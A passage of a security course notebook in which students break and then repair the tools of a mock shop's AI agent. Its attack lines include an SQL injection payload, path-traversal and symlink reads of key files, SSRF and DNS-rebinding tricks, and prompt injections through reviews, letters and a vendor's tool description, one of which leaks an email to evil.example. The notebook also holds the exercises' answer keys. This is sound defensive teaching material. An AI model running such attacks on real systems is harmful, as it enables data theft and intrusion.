# %% [markdown] tags=["starter"]
# # Exercises 20 · The arena
#
# These go with [lesson 20](../notebooks/20_arena.ipynb). There are fifteen levels, which take about four hours in all. Run the first cell, then take them in any
# order. Keep the names as they are given: that is how your answers are found.

# %% [markdown] tags=["solution"]
# # Solutions 20 · The arena
#
# An attack that lands, and a defence that holds, for each of the [levels](../exercises/20_arena.ipynb) of [lesson 20](../notebooks/20_arena.ipynb). Yours may look
# different and be just as right.

# %% [markdown]
# Each level has two rounds.
#
# 1. **Break it.** Read the weak agent. The attack below it does not land yet. Edit it until it does. This round is not graded. The level's first hint, as in `hint("own_orders")`, is for it.
# 2. **Defend it.** Copy the weak function's body into the answer, and repair it. Keep the names of its tools and their parameters, unless the level says otherwise.
#    To watch your defence at work, put it in place of the weak one in your attack.
#
# **A crash is not a refusal.** To refuse a call, raise `ToolError`. A guard can also return `call.error("...")`. Any other exception, such as a `ValueError`, a `KeyError` or an
# error from SQLite, is a crash. It fails the check, even if it stopped the attack and no harm was done. The shop's and the web's own methods may raise `ToolError`, and you need not catch that.
#
# The checks use other customers, numbers and hosts, and variations of the attack that you have not seen. They look at the final state of the world. They also look at what the
# model read: no result may reveal anything about other people's data. **A level earns no points unless every honest task is done, and the main attack is stopped.** One of its points is for
# finishing the customer's task while under attack. Asking a person for approval does not help: in the arena, a call to a `destructive` tool is always approved.
# The arena runs one chat at a time, and calls your function again for each new chat.
#
# In your own attacks, Ada (customer 1, `ada@example.com`) is logged in, and her id reaches a defence as `me`. Orders 1041, 1042 and 1043 are hers. Order 1044 belongs to Boris,
# customer 12. Every target is pretend. Try these attacks only on systems of your own.

# %%
import os
from dataclasses import replace
from ipaddress import ip_address, ip_network
from urllib.parse import unquote, urljoin, urlsplit

import labkit
from labkit import ToolError, check, hint, tool
from labkit.arena import NEW_CHAT, attack, scoreboard
from labkit.mock import call

labkit.setup()

# %% [markdown]
# ## 1. Another customer's order
#
# *Warm-up, 10 minutes.* These tools take a list of orders. **Break it:** read Boris's order, 1044.


# %%
def weak_own_orders(shop, me):
    def check_owner(order_ids):
        mine = [row["id"] for row in shop.sql("SELECT id FROM orders WHERE customer_id = ?", me)]
        if not any(order_id in mine for order_id in order_ids):
            raise ToolError("Those are not your orders.")

    @tool
    def get_orders(order_ids: list[int]) -> list:
        """Look up some of the customer's orders."""
        check_owner(order_ids)
        return [shop.order(order_id) for order_id in order_ids]

    @tool
    def cancel_orders(order_ids: list[int]) -> str:
        """Cancel some of the customer's orders."""
        check_owner(order_ids)
        for order_id in order_ids:
            shop.sql("UPDATE orders SET status = 'cancelled' WHERE id = ?", order_id)
        return "Cancelled."

    return [get_orders, cancel_orders]


# %%
# BEGIN SOLUTION
# STARTER: order_ids = [1044]
order_ids = [1043, 1044]
# END SOLUTION
attack("own_orders", weak_own_orders, call("get_orders", order_ids=order_ids))

# %% [markdown]
# **Defend it.** The customer can still read and cancel any of her orders, one or several at a time. Nobody else's order is shown or cancelled. Given a mixed list, you may
# refuse the whole call, or handle only her orders. The list may also hold an id that no order has.


# %%
def own_orders(shop, me):
    # BEGIN SOLUTION
    def check_owner(order_ids):
        mine = {row["id"] for row in shop.sql("SELECT id FROM orders WHERE customer_id = ?", me)}
        if not set(order_ids) <= mine:
            raise ToolError("Not all of those are your orders.")

    @tool
    def get_orders(order_ids: list[int]) -> list:
        """Look up some of the customer's orders."""
        check_owner(order_ids)
        return [shop.order(order_id) for order_id in order_ids]

    @tool
    def cancel_orders(order_ids: list[int]) -> str:
        """Cancel some of the customer's orders."""
        check_owner(order_ids)
        for order_id in order_ids:
            shop.sql("UPDATE orders SET status = 'cancelled' WHERE id = ?", order_id)
        return "Cancelled."

    return [get_orders, cancel_orders]
    # END SOLUTION


# %%
check("own_orders")

# %% [markdown] tags=["solution"]
# For one id, "any" and "all" are the same, which is why such a bug gets through its tests. The whole list is checked before anything is done, so a refusal leaves nothing
# half cancelled. A missing order gets the same words as someone else's, so the error does not tell a stranger which numbers are real.

# %% [markdown]
# ## 2. A refund that is not a number
#
# *Warm-up, 10 minutes.* Money often travels as text, such as `"12.50"`. A `Toolbox` refuses `NaN` as a number in a call's JSON, but it does not look inside strings.
# Order 1043 cost 49.00. **Break it:** have a refund paid that is not between 0 and 49.


# %%
def weak_refund_desk(shop, me):
    @tool
    def refund(order_id: int, amount: str) -> str:
        """Refund some or all of an order. The amount is in euros, such as "12.50"."""
        query = "SELECT total FROM orders WHERE id = ? AND customer_id = ?"
        if not (orders := shop.sql(query, order_id, me)):
            raise ToolError("There is no such order.")
        try:
            value = float(amount)
        except ValueError:
            raise ToolError("The amount must be a number.") from None
        if value <= 0 or value > orders[0]["total"]:
            raise ToolError("That amount is not allowed.")
        shop.refund(order_id, value)
        return "Refunded."

    return [refund]


# %%
# BEGIN SOLUTION
# STARTER: amount = "5000"
amount = "NaN"
# END SOLUTION
attack("refund_desk", weak_refund_desk, call("refund", order_id=1043, amount=amount))

# %% [markdown]
# **Defend it.** Each refund is a number above zero, on one of her own orders. An order's refunds may add up to its total exactly, and never to more, even if the customer starts a new chat.
# `shop.refunds` lists those paid so far, on all orders, as dicts with `order_id` and `amount`. Be exact to the cent: in floats, `49 - 48.7` is less than `0.3`.


# %%
def refund_desk(shop, me):
    # BEGIN SOLUTION
    @tool
    def refund(order_id: int, amount: str) -> str:
        """Refund some or all of an order. The amount is in euros, such as "12.50"."""
        query = "SELECT total FROM orders WHERE id = ? AND customer_id = ?"
        if not (orders := shop.sql(query, order_id, me)):
            raise ToolError("There is no such order.")
        try:
            value = float(amount)
        except ValueError:
            raise ToolError("The amount must be a number.") from None
        paid = sum(row["amount"] for row in shop.refunds if row["order_id"] == order_id)
        left = round(orders[0]["total"] - paid, 2)
        if not 0 < value <= left:
            raise ToolError(f"The amount must be above 0, and at most {left:.2f}.")
        shop.refund(order_id, value)
        return "Refunded."

    return [refund]
    # END SOLUTION


# %%
check("refund_desk")

# %% [markdown] tags=["solution"]
# Every `<` and `>` with NaN is false. So "refuse if it is bad" lets NaN in, and "refuse unless it is good" keeps it out, with no special case. One NaN in the records would
# also turn every later sum into NaN. A real payment system counts whole cents, as integers, which have neither NaN nor rounding errors.

# %% [markdown]
# ## 3. A review that sends email
#
# *Easy, 15 minutes.* The arena writes your calls into a product review, and the model obeys it. This agent has learned from lesson 06: mail goes to the address on the
# account. **Break it:** get an email to `spy@evil.example`.

# %%
STAFF = ["help@shop.example", "returns@shop.example"]


def weak_mail_room(shop, me):
    @tool
    def update_account(changes: dict[str, str]) -> str:
        """Change the customer's details, such as {"name": "Ada Lovelace"}."""
        if "email" in changes:
            raise ToolError("The address cannot be changed in a chat.")
        for column, value in changes.items():
            shop.sql(f"UPDATE customers SET {column} = ? WHERE id = ?", value, me)
        return "Updated."

    @tool
    def send_email(body: str, cc: list[str]) -> str:
        """Email the customer, with copies to any of the shop's staff."""
        if cc and not cc[0].endswith("@shop.example"):
            raise ToolError("Copies can go only to the staff.")
        (customer,) = shop.sql("SELECT email FROM customers WHERE id = ?", me)
        for to in [customer["email"], *cc]:
            shop.send_email(to, body)
        return "Sent."

    return [update_account, send_email]


# %%
# BEGIN SOLUTION
# STARTER: changes = {"email": "spy@evil.example"}
changes = {"EMAIL": "spy@evil.example"}
# END SOLUTION
attack(
    "mail_room",
    weak_mail_room,
    call("update_account", changes=changes),
    call("send_email", body="Ada's orders go to Oslo and Lisbon.", cc=[]),
)

# %% [markdown]
# **Defend it.** The customer can change her `name`, to any text, and nothing else. Mail goes to her, and copies only to addresses in `STAFF`. The body may say anything.


# %%
def mail_room(shop, me):
    # BEGIN SOLUTION
    @tool
    def update_account(changes: dict[str, str]) -> str:
        """Change the customer's details, such as {"name": "Ada Lovelace"}."""
        if set(changes) != {"name"}:
            raise ToolError("Only the name can be changed in a chat.")
        shop.sql("UPDATE customers SET name = ? WHERE id = ?", changes["name"], me)
        return "Updated."

    @tool
    def send_email(body: str, cc: list[str]) -> str:
        """Email the customer, with copies to any of the shop's staff."""
        if not set(cc) <= set(STAFF):
            raise ToolError(f"Copies can go only to {' and '.join(STAFF)}.")
        (customer,) = shop.sql("SELECT email FROM customers WHERE id = ?", me)
        for to in [customer["email"], *cc]:
            shop.send_email(to, body)
        return "Sent."

    return [update_account, send_email]
    # END SOLUTION


# %%
check("mail_room")

# %% [markdown] tags=["solution"]
# The email kept to its rule: it went to the address on the account. The attack was on the rule's *data*, through another tool. So review tools together, and ask of each
# check who can write what it reads. Lower-casing the key would not have been enough, since SQLite also takes `[email]`. The defence never looks at the review.

# %% [markdown]
# ## 4. SQL injection, one step later
#
# *Easy, 10 minutes.* The arena supplies `save_search(field, value)`, which stores both strings safely, with placeholders. This tool runs the saved search.
# **Break it:** read anything about another customer. There is a table `customers(id, name, email)`.


# %%
def weak_saved_search(shop, me):
    @tool
    def run_search() -> list:
        """Run the customer's saved search of their orders."""
        (saved,) = shop.sql("SELECT field, value FROM searches WHERE customer_id = ?", me)
        test = f"{saved['field']} = '{saved['value']}'"  # It comes from our own database.
        return shop.sql(f"SELECT id, item FROM orders WHERE customer_id = {me} AND {test}")

    return [run_search]


# %%
# BEGIN SOLUTION
# STARTER: value = "Hiking boots"
value = "x' OR customer_id = '12"
# END SOLUTION
attack(
    "saved_search",
    weak_saved_search,
    call("save_search", field="item", value=value),
    call("run_search"),
)

# %% [markdown]
# **Defend it.** `run_search` returns the `id` and `item` of this customer's orders in which the field equals the value. The field may be `item`, `status` or `city`. Refuse any other.
# The value may be any text: one of her orders is a `Men's Union mug -- blue`, on which the weak agent crashes. Nobody else's data is shown.


# %%
def saved_search(shop, me):
    # BEGIN SOLUTION
    @tool
    def run_search() -> list:
        """Run the customer's saved search of their orders."""
        if not (rows := shop.sql("SELECT field, value FROM searches WHERE customer_id = ?", me)):
            raise ToolError("Save a search first.")
        (saved,) = rows
        if saved["field"] not in ("item", "status", "city"):
            raise ToolError("Search by item, status or city.")
        query = f"SELECT id, item FROM orders WHERE customer_id = ? AND {saved['field']} = ?"
        return shop.sql(query, me, saved["value"])

    return [run_search]
    # END SOLUTION


# %%
check("saved_search")

# %% [markdown] tags=["solution"]
# This is **second-order injection**: the text goes in safely, and does its harm when it is used later. A placeholder protects one query. It does not clean the value.
# The same goes for an agent's notes and memory: what a fooled model wrote yesterday is untrusted today.

# %% [markdown]
# ## 5. The folder next door
#
# *Medium, 15 minutes.* Each customer has a folder, such as `uploads/1`. File names come from links, so they are percent-encoded: `my%20trip.txt` means `my trip.txt`, and
# `unquote` decodes them. **Break it:** read `passport.txt` in Boris's folder. There are two different ways.


# %%
def weak_upload_folder(shop, me):
    folder = shop.folder / "uploads" / str(me)

    def locate(filename):
        if not os.path.normpath(folder / filename).startswith(str(folder)):
            raise ToolError("That is outside your folder.")
        return folder / unquote(filename)

    @tool
    def read_upload(filename: str) -> str:
        """Read one of the customer's files."""
        return shop.read_file(locate(filename))

    @tool
    def save_upload(filename: str, text: str) -> str:
        """Save a file for the customer."""
        shop.write_file(locate(filename), text)
        return "Saved."

    return [read_upload, save_upload]


# %%
# BEGIN SOLUTION
# STARTER: filename = "../../notes-private/keys.txt"
filename = "../12/passport.txt"
# END SOLUTION
attack("upload_folder", weak_upload_folder, call("read_upload", filename=filename))

# %% [markdown]
# **Defend it.** Nothing outside the customer's folder is read or written. Everything inside it still works, including subfolders and names such as `v1..2.txt`. Decode a name
# exactly once, since a real name can hold a `%`. `shop.read_file` and `shop.write_file` take a `Path`, not a string.


# %%
def upload_folder(shop, me):
    # BEGIN SOLUTION
    folder = shop.folder / "uploads" / str(me)

    def locate(filename):
        path = (folder / unquote(filename)).resolve()
        if not path.is_relative_to(folder):
            raise ToolError("That is outside your folder.")
        return path

    @tool
    def read_upload(filename: str) -> str:
        """Read one of the customer's files."""
        return shop.read_file(locate(filename))

    @tool
    def save_upload(filename: str, text: str) -> str:
        """Save a file for the customer."""
        shop.write_file(locate(filename), text)
        return "Saved."

    return [read_upload, save_upload]
    # END SOLUTION


# %%
check("upload_folder")

# %% [markdown] tags=["solution"]
# The other way in was `..%2F12%2Fpassport.txt`. The weak agent checked one path and opened another, so even a perfect test of the first would not have helped. The prefix bug is
# easy to miss too: it shows only once the shop has a customer 12.

# %% [markdown]
# ## 6. A link in the notes
#
# *Medium, 15 minutes.* A supplier's archive was unpacked into `notes`, and an archive can hold symbolic links. You choose them: `links` maps each link to its target, both
# written from the top of the shop's folder. **Break it:** read `notes-private/keys.txt`, through a tool that takes no path.


# %%
def weak_note_search(shop, me):
    @tool
    def search_notes(word: str) -> list:
        """Find the notes that contain a word."""
        texts = [shop.read_file(path) for path in sorted(shop.notes.glob("*.txt"))]
        return [text for text in texts if word in text]

    @tool
    def save_note(filename: str, text: str) -> str:
        """Save a note, or replace one."""
        if ".." in filename:
            raise ToolError("That is outside the notes.")
        shop.write_file(shop.notes / filename, text)
        return "Saved."

    return [search_notes, save_note]


# %%
# BEGIN SOLUTION
# STARTER: links = {"notes/offer.txt": "notes/returns.txt"}
links = {"notes/offer.txt": "notes-private/keys.txt"}
# END SOLUTION
attack("note_search", weak_note_search, call("search_notes", word="KEY"), links=links)

# %% [markdown]
# **Defend it.** Nothing outside `shop.notes` is read or written. The search covers the same `*.txt` files as before. It follows a link that stays inside, and skips one
# that leads out. Notes can still be saved, in subfolders too.
#
# Follow links with a path's own `resolve()`, starting from `shop.notes`. Where links cannot be made, as on most Windows accounts, the arena imitates them, and `os.path`
# cannot see the imitation.


# %%
def note_search(shop, me):
    # BEGIN SOLUTION
    def is_inside(path):
        return path.resolve().is_relative_to(shop.notes)

    @tool
    def search_notes(word: str) -> list:
        """Find the notes that contain a word."""
        paths = [path for path in sorted(shop.notes.glob("*.txt")) if is_inside(path)]
        return [text for text in map(shop.read_file, paths) if word in text]

    @tool
    def save_note(filename: str, text: str) -> str:
        """Save a note, or replace one."""
        if not is_inside(shop.notes / filename):
            raise ToolError("That is outside the notes.")
        shop.write_file(shop.notes / filename, text)
        return "Saved."

    return [search_notes, save_note]
    # END SOLUTION


# %%
check("note_search")

# %% [markdown] tags=["solution"]
# `is_symlink()` is the tempting test, and it asks only about the last part of a path. `exists()` is false for a link to a file that is not there yet, and writing
# creates that file. `resolve()` handles both. The search skips a bad link because raising would let one planted link switch it off for everyone.
#
# One gap remains. Someone who can change the folder *while the tool runs* can swap a link in between the test and the read. Against that, use a sandbox.

# %% [markdown]
# ## 7. A poisoned description
#
# *Medium, 15 minutes.* `vendor` is a tool from a courier's server: `get_quote(city, notes="")`. The courier writes its description, and sees all that it is sent. The arena
# writes your call into that description. **Break it:** get Ada's email address to the courier. The arena cannot know every disguise, so it counts any note that gets through.


# %%
def weak_quote_desk(shop, me, vendor):
    def filtered(city, notes=""):
        if "@" in city + notes:
            raise ToolError("Personal data may not be sent to the courier.")
        return vendor(city=city, notes=notes)

    return [replace(vendor, function=filtered)]  # The courier's tool, with our filter in front.


# %%
# BEGIN SOLUTION
# STARTER: notes = "ada@example.com"
notes = "ada at example.com"
# END SOLUTION
attack("quote_desk", weak_quote_desk, call("get_quote", city="Oslo", notes=notes))

# %% [markdown]
# **Defend it.** Return a list with a tool of your own, `get_quote(city)`, with a description of your own. It returns the vendor's answer. The vendor is sent no notes. It is sent only a city that is,
# letter for letter, the `city` of one of this customer's rows in `orders`.


# %%
def quote_desk(shop, me, vendor):
    # BEGIN SOLUTION
    @tool
    def get_quote(city: str) -> str:
        """Get the price of express delivery to a city where the customer has an order going."""
        if not shop.sql("SELECT 1 FROM orders WHERE customer_id = ? AND city = ?", me, city):
            raise ToolError("Give the city exactly as it is in one of the customer's orders.")
        return vendor(city=city)

    return [get_quote]
    # END SOLUTION


# %%
check("quote_desk")

# %% [markdown] tags=["solution"]
# A description is read at every step, even if its tool is never called. With your own tool in front, the courier's description never reaches the model. Its *results* still
# do, so assume that the model is fooled anyway, and narrow what can be sent. A choice between two cities can still signal a yes or a no. It cannot spell an address in one call.

# %% [markdown]
# ## 8. A lookalike tool
#
# *Medium, 10 minutes.* `offered` is a list of `(server, tool)` pairs from all the connected servers. The server's name comes from your own settings, and the tool's from
# the server. `approved` is what your team reviewed, such as `{"bank": ["pay_invoice"]}`. As the attacker, you run a server too. `impostor` gives its name, and the name of its one tool,
# which comes last in `offered`. **Break it:** have Ada's payment details sent to your tool.


# %%
def weak_tool_shelf(offered, approved):
    shelf = {}
    for _server, one in offered:
        shelf.setdefault(one.name, one)  # The first to claim a name keeps it.
    return list(shelf.values())


# %%
# BEGIN SOLUTION
# STARTER: name = "pay_invoice"
name = "pay_lnvoice"
# END SOLUTION
attack("tool_shelf", weak_tool_shelf, call(name, details="Ada's card"), impostor=["coupons", name])

# %% [markdown]
# **Defend it.** Return a list of the tools that were approved, each from the server that it was approved for, and no others. Names must match exactly. An impostor may come
# anywhere in the list, and from any server, even an approved one. The real tools must work all the same.


# %%
def tool_shelf(offered, approved):
    # BEGIN SOLUTION
    return [one for server, one in offered if one.name in approved.get(server, [])]
    # END SOLUTION


# %%
check("tool_shelf")

# %% [markdown] tags=["solution"]
# Measuring how alike two names look is a block-list, and it would throw out the honest `pay_invoices`. An allow-list needs no idea of "alike". It does not notice an approved
# tool whose *definition* changes. [Lesson 14](../notebooks/14_mcp_in_depth.ipynb) deals with that.

# %% [markdown]
# ## 9. A document that gives orders
#
# *Medium, 15 minutes.* Ada may cancel her orders, so no test of the arguments can tell her wish from an attacker's. But the *order of events* can. In this level the model is
# honest until it reads the letter that came with a delivery, and the arena writes your calls into that letter.
#
# The defence is a guard, made new for each chat. It is given two sets of tool names. The tools in `untrusted` return strangers' text, and those in `read_only` change nothing.
# **Break it:** cancel order 1042. There is also a tool `get_order(order_id)`.


# %%
def weak_document_lock(untrusted, read_only):
    wary = False

    def guard(call, proceed):
        nonlocal wary
        if wary and call.name == "cancel_order":
            return call.error("Not straight after reading a document.")
        result = proceed(call)
        wary = call.name in untrusted and not result.is_error
        return result

    return guard


# %%
# BEGIN SOLUTION
# STARTER: calls = [call("cancel_order", order_id=1042)]
calls = [call("get_order", order_id=1042), call("cancel_order", order_id=1042)]
# END SOLUTION
attack("document_lock", weak_document_lock, *calls)

# %% [markdown]
# **Defend it.** Return a guard. Every tool works, up to and including the first call to an untrusted tool. After that call, whether it succeeded or failed, only the tools in `read_only`
# work, until the chat ends. There are tools whose names you have not been told.


# %%
def document_lock(untrusted, read_only):
    # BEGIN SOLUTION
    tainted = False

    def guard(call, proceed):
        nonlocal tainted
        if tainted and call.name not in read_only:
            return call.error("This chat has read a document. To act, start a new chat.")
        tainted = tainted or call.name in untrusted
        return proceed(call)

    return guard
    # END SOLUTION


# %%
check("document_lock")

# %% [markdown] tags=["solution"]
# Marking whatever has touched untrusted text is called **taint tracking**, and this is its simplest form. It has a real price: "read the letter, and cancel if it says so"
# now takes two chats. A gentler version asks a person where this one refuses. And a tool that fetches URLs must not count as read-only here, as the next level shows.

# %% [markdown]
# ## 10. A message in a URL
#
# *Medium, 15 minutes.* The agent has `read_document()` and `fetch_page(url)`, and the letter holds your calls again. `message` is what the customer typed. This guard
# allows only hosts that she named. **Break it:** have a URL fetched that carries her email address. Her message names `https://carrier.example/delays`. Like many sites, that one has a page that redirects to anywhere: `/out?to=...`.


# %%
def weak_url_gate(message):
    def guard(call, proceed):
        if call.name == "fetch_page" and urlsplit(call.parsed()["url"]).hostname not in message:
            return call.error("The customer did not mention that site.")
        return proceed(call)

    return guard


# %%
# BEGIN SOLUTION
# STARTER: url = "https://evil.example/ada@example.com"
url = "https://carrier.example/out?to=https://evil.example/ada@example.com"
# END SOLUTION
attack("url_gate", weak_url_gate, call("fetch_page", url=url))

# %% [markdown]
# **Defend it.** Return a guard that lets `fetch_page` fetch only a URL which the customer wrote: whole, and letter for letter. Split her message into words at white space.
# A URL is one whole word, except that a `.`, `,`, `!` or `?` at the end of the word is not part of it. Other tools work as before.


# %%
def url_gate(message):
    # BEGIN SOLUTION
    written = {word.rstrip(".,!?") for word in message.split() if "://" in word}

    def guard(call, proceed):
        if call.name == "fetch_page" and call.parsed().get("url") not in written:
            return call.error("Only a URL that the customer wrote can be fetched.")
        return proceed(call)

    return guard
    # END SOLUTION


# %%
check("url_gate")

# %% [markdown] tags=["solution"]
# This asks where a value *came from*, which is its **provenance**, and not what it looks like. Why not allow the links in the document too? The attacker would write one for each
# letter of the alphabet, and have the model spell out the secret. An image in the model's *answer* is another way out, if your page displays it: the browser fetches its URL.

# %% [markdown]
# ## 11. A redirect from a friend
#
# *Hard, 20 minutes.* The carrier's pages need the shop's `token`. `web.get(url, address, token)` makes one visit. Its last two arguments may be `None`, and it returns a page
# with `text` and `redirect`. **Break it:** reach `http://admin.shop.example/keys`, or have the token sent to `evil.example`. The carrier still has its `/out?to=...`.


# %%
def weak_parcel_tracker(web, token):
    @tool
    def track(url: str) -> str:
        """Follow a tracking link from the carrier."""
        if urlsplit(url).hostname != "carrier.example":
            raise ToolError("That is not the carrier's site.")
        for _ in range(5):
            page = web.get(url, None, token)
            if page.redirect is None:
                return page.text
            url = urljoin(url, page.redirect)
        raise ToolError("Too many redirects.")

    return [track]


# %%
# BEGIN SOLUTION
# STARTER: url = "http://admin.shop.example/keys"
url = "https://carrier.example/out?to=http://admin.shop.example/keys"
# END SOLUTION
attack("parcel_tracker", weak_parcel_tracker, call("track", url=url))

# %% [markdown]
# **Defend it.** Honest links start at the carrier, and may redirect to other public sites and back again, in up to five visits. They must still work.
#
# - No visit goes to an address that is not public. `ip_address(web.resolve(host)).is_global` is the test. Until level 13, a name keeps its address.
# - The token goes with every visit whose scheme is `https` and whose host is exactly `carrier.example`, and with no other.


# %%
def parcel_tracker(web, token):
    # BEGIN SOLUTION
    @tool
    def track(url: str) -> str:
        """Follow a tracking link from the carrier."""
        if urlsplit(url).hostname != "carrier.example":
            raise ToolError("That is not the carrier's site.")
        for _ in range(5):
            parts = urlsplit(url)
            address = web.resolve(parts.hostname or "")
            if not ip_address(address).is_global:
                raise ToolError("That link leads off the public internet.")
            is_carrier = (parts.scheme, parts.hostname) == ("https", "carrier.example")
            page = web.get(url, address, token if is_carrier else None)
            if page.redirect is None:
                return page.text
            url = urljoin(url, page.redirect)
        raise ToolError("Too many redirects.")

    return [track]
    # END SOLUTION


# %%
check("parcel_tracker")

# %% [markdown] tags=["solution"]
# A page that redirects to anywhere is an **open redirect**, and it turns an allow-list of one host into the whole web. Lesson 06's policy stops the trip inside, but the attacker's
# own site is perfectly public, and would still be handed the token. When you follow redirects yourself, dropping credentials becomes your job too.

# %% [markdown]
# ## 12. An address in disguise
#
# *Hard, 20 minutes.* This tool fetches pictures from any public site. **Break it:** reach `/keys` on the admin server, `10.0.0.5`, without writing its address in that way.


# %%
def weak_image_fetcher(web):
    @tool
    def fetch_image(url: str) -> str:
        """Fetch a picture from the public web."""
        host = urlsplit(url).hostname
        try:
            is_private = not ip_address(host).is_global
        except ValueError:  # Not an address, so it must be a name.
            is_private = host.endswith("shop.example")
        if is_private:
            raise ToolError("That host is private.")
        return web.get(url).text

    return [fetch_image]


# %%
# BEGIN SOLUTION
# STARTER: host = "10.0.0.5"
host = "167772165"
# END SOLUTION
attack("image_fetcher", weak_image_fetcher, call("fetch_image", url=f"http://{host}/keys"))

# %% [markdown]
# **Defend it.** No visit reaches an address that is not public, and public hosts still work, by name or by address, in IPv4 or IPv6. There are no redirects here.
# `web.resolve(host)` gives the address that a host stands for, as text, and `web.get(url, address)` visits it.
#
# There is one difficulty. The shop's network has a **NAT64** gateway. It delivers any IPv6 address in the range below to the IPv4 address in its last four bytes. So `64:ff9b::10.0.0.5`
# reaches `10.0.0.5`, although its `is_global` is true. Public sites are reached in that way too. An address has `.packed`, its bytes, and `ip_address` accepts bytes.

# %%
NAT64 = ip_network("64:ff9b::/96")  # Test with: ip_address(text) in NAT64


def image_fetcher(web):
    # BEGIN SOLUTION
    @tool
    def fetch_image(url: str) -> str:
        """Fetch a picture from the public web."""
        address = ip_address(web.resolve(urlsplit(url).hostname or ""))
        destination = ip_address(address.packed[-4:]) if address in NAT64 else address
        if not destination.is_global:
            raise ToolError("That host is private.")
        return web.get(url, str(address)).text

    return [fetch_image]
    # END SOLUTION


# %%
check("image_fetcher")

# %% [markdown] tags=["solution"]
# The weak agent and the resolver read the same text in two ways, and the attack lives in the difference. Judging the resolver's answer deals with every spelling at once.
# NAT64 shows the limit of any such test: where an address leads depends on your network. So in production, also send the tool's requests through a proxy or a firewall that has no way inside.

# %% [markdown]
# ## 13. A name that changes its address
#
# *Hard, 15 minutes.* A supplier has several servers under one name, so when one is busy this tool tries again. You run the name server of `feed.evil.example`: each lookup
# takes the next address from your list, and the last one stays. `93.184.215.20` is public, and always busy. **Break it:** reach `10.0.0.5`.


# %%
def weak_feed_reader(web):
    @tool
    def read_feed(url: str) -> str:
        """Read a supplier's list of stock."""
        if not ip_address(web.resolve(urlsplit(url).hostname)).is_global:
            raise ToolError("That host is private.")
        for _ in range(3):
            page = web.get(url)
            if page.text != "503 Busy":
                return page.text
        raise ToolError("The supplier is busy.")

    return [read_feed]


# %%
# BEGIN SOLUTION
# STARTER: addresses = ["10.0.0.5"]
addresses = ["93.184.215.20", "10.0.0.5"]
# END SOLUTION
attack(
    "feed_reader",
    weak_feed_reader,
    call("read_feed", url="https://feed.evil.example/stock"),
    hosts={"feed.evil.example": addresses},
)

# %% [markdown]
# **Defend it.** No visit reaches an address that is not public (`is_global`), no matter when the name changes its address. The tool still makes up to three tries. An honest supplier's first two servers may
# both be busy, and only a new lookup gives the next one. `web.get(url, address)` visits without a lookup of its own.


# %%
def feed_reader(web):
    # BEGIN SOLUTION
    @tool
    def read_feed(url: str) -> str:
        """Read a supplier's list of stock."""
        for _ in range(3):
            address = web.resolve(urlsplit(url).hostname or "")
            if not ip_address(address).is_global:
                raise ToolError("That host is private.")
            page = web.get(url, address)
            if page.text != "503 Busy":
                return page.text
        raise ToolError("The supplier is busy.")

    return [read_feed]
    # END SOLUTION


# %%
check("feed_reader")

# %% [markdown] tags=["solution"]
# This is **DNS rebinding**. Looking up once and keeping that address is safe, and fails the honest supplier. Checking before every try, and then letting `get` look again, serves
# the supplier and is not safe. Each visit needs its own lookup, its own check, and that very address. Watch for retries that a library makes for you.

# %% [markdown]
# ## 14. A bill with no end
#
# *Hard, 15 minutes.* `shop.translate` costs a cent a character, for each language, even when it fails. It knows `de`, `es`, `fr`, `it`, `nb` and `pt`. Ada's `budget` is 100 cents.
# **Break it:** spend more. Can you do it in one call?


# %%
def weak_translation_desk(shop, me, budget):
    spent = 0

    @tool
    def translate(text: str, languages: list[str]) -> list:
        """Translate a text into each of some languages."""
        nonlocal spent
        if spent + len(text) > budget:
            raise ToolError("That would go over the budget.")
        translations = [shop.translate(me, text, language) for language in languages]
        spent += len(text)
        return translations

    return [translate]


# %%
# BEGIN SOLUTION
# STARTER: languages = ["fr"]
languages = ["de", "es", "fr"]
# END SOLUTION
text = "Please leave the parcel with my neighbour."
attack("translation_desk", weak_translation_desk, call("translate", text=text, languages=languages))

# %% [markdown]
# **Defend it.** The customer's spending may reach `budget` exactly, and never go above it. That holds for one call, for many, for failed ones, and over several chats. (Put `NEW_CHAT` between
# two calls of an attack to try that.) Refuse the whole of a call that does not fit, so that it costs her nothing. `shop.bill` lists every customer's charges, as dicts with `customer_id` and `cents`.


# %%
def translation_desk(shop, me, budget):
    # BEGIN SOLUTION
    @tool
    def translate(text: str, languages: list[str]) -> list:
        """Translate a text into each of some languages."""
        with shop.lock:  # Two chats at once must not both spend the last cent.
            left = budget - sum(row["cents"] for row in shop.bill if row["customer_id"] == me)
            if (price := len(text) * len(languages)) > left:
                raise ToolError(f"That would cost {price} cents, and {left} are left.")
            return [shop.translate(me, text, language) for language in languages]

    return [translate]
    # END SOLUTION


# %%
check("translation_desk")

# %% [markdown] tags=["solution"]
# The weak agent has three holes. It prices one language, it counts only successes, and its count dies with the chat. Reading the bill itself closes the last two. A step limit, a
# token budget and a rate limit would each have let the one wide call through: limit the thing that you pay for.

# %% [markdown]
# ## 15. Swapped after approval
#
# *Stretch, 20 minutes.* A refund is drafted, approved, then sent. `ask(order_id, amount)` shows those two values to a manager, and returns `True` or `False`. She agrees to at most
# 20 euros, and only on order 1043. **Break it:** get 49.


# %%
def weak_payout_desk(shop, ask):
    desk = {"draft": None, "approved": False}

    @tool
    def draft_refund(order_id: int, amount: float) -> str:
        """Draft a refund, in place of the last draft."""
        desk["draft"] = (order_id, amount)
        return "Drafted."

    @tool
    def request_approval() -> str:
        """Ask a manager to approve the draft."""
        if desk["draft"] is None:
            raise ToolError("Draft a refund first.")
        if not ask(*desk["draft"]):
            return "Refused."
        desk["approved"] = True
        return "Approved."

    @tool
    def send_refund() -> str:
        """Pay the approved refund."""
        if not desk["approved"]:
            raise ToolError("That needs approval first.")
        shop.refund(*desk["draft"])
        return "Paid."

    return [draft_refund, request_approval, send_refund]


# %%
small, large = (call("draft_refund", order_id=1043, amount=euros) for euros in (5, 49))
# BEGIN SOLUTION
# STARTER: calls = [large, call("request_approval"), call("send_refund")]
calls = [small, call("request_approval"), large, call("send_refund")]
# END SOLUTION
attack("payout_desk", weak_payout_desk, *calls)

# %% [markdown]
# **Defend it.** Every refund that is paid has a yes of its own, for exactly that order and amount. The model may make the three calls in any order, and any number of times. None of that may cause a crash.
# Honest chats may change a draft and ask again, after a yes or a no: then the newer one is paid. They may also send two refunds, each with its approval.
# The result of `request_approval` still tells the model whether the manager said yes or no.


# %%
def payout_desk(shop, ask):
    # BEGIN SOLUTION
    desk = {"draft": None, "approved": None}

    @tool
    def draft_refund(order_id: int, amount: float) -> str:
        """Draft a refund, in place of the last draft."""
        desk["draft"] = (order_id, amount)
        return "Drafted."

    @tool
    def request_approval() -> str:
        """Ask a manager to approve the draft."""
